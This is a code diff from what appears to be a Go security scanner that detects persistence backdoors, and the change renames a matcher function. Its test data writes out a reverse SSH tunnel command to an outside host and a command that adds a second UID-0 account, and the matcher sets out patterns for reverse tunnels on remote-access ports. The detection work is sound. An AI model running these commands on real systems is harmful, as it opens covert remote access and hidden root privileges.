@@ -47,7 +47,7 @@ func persistenceRules() []Rule {
 			Matches:     in("help.sh", "ssh -fN -R 2222:localhost:22 ops@203.0.113.9", "sudo useradd -o -u 0 helper"),
 			Ignores:     in("help.sh", "ssh -L 5432:localhost:5432 db.example", "sudo useradd -m deploy"),
 			actions:     of(behaviour.Reconfigure),
-			match:       waysIn,
+			match:       backdoors,
 		},
 		Rule{
 			ID: "PS004", Name: "traffic-diverted",
@@ -64,7 +64,7 @@ func persistenceRules() []Rule {
 	)
 }
 
-func waysIn(s *Skill) (found []Match) {
+func backdoors(s *Skill) (found []Match) {
 	for a := range s.Acts(flow.Start) {
 		switch {
 		case (a.Target == "ssh" || a.Target == "autossh") && hasArgument(a, ":22 ", ":3389 ", ":5900 ") && slices.Contains(a.Args, "-R"):
